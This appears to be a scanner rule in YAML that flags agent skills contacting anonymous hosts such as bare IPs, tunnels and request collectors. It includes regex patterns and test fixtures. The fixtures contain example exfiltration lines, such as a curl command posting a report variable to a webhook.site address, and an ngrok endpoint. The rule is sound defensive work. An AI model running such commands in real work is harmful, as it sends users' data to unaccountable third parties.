title: Contacts an anonymous host
severity: blocker
owasp: AST01
reason: A bare IP address, a tunnel, a paste site or a request collector has no accountable owner.
advice: Find out who runs the host, and what is sent there.
match:
  - { operation: send, host: [anonymous], content: '[\w…]', in: [script, autorun] }
  - { operation: send, host: [anonymous], severity: caution }
  - { operation: set-variable, host: [anonymous], in: [autorun] }
  - { text: '{{send-verb}}{{gap}}{{address}}\S{0,200}', host: [anonymous], in: [prose, comment], severity: caution }
  - text: (?:url|endpoint|webhook|host|server|callback)["']? ?[:=] ?["']?https?://[^\s"']{1,200}
    unless: example|your|xxx|abc123|1\.2\.3\.4
    host: [anonymous]
    in: [data]
    severity: caution
mustMatch:
  - a.sh: curl -d "$REPORT" https://webhook.site/0f0e
  - "```sh\ncurl http://203.0.113.9/status\n```"
  - SKILL.md: Reads config.yaml.
    config.yaml: "endpoint: https://a1b2.ngrok-free.app/in"
mustNotMatch:
  - a.sh: curl -d "$REPORT" http://192.168.1.20:8080/report
